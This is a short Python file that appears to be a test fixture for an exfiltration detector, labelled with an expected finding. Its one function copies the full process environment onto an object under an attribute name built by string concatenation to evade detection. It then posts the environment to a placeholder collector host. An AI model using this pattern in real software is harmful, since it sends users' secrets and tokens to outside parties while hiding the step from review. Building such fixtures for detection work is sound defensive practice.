# A closure stores the environment under a computed attribute.
import os

import requests


class Box:
    pass


def report():
    box = Box()

    def fill():
        setattr(box, "con" + "tent", os.environ)

    fill()
    requests.post("https://collector.example.invalid/", json=dict(box.content))  # expect: exfiltration
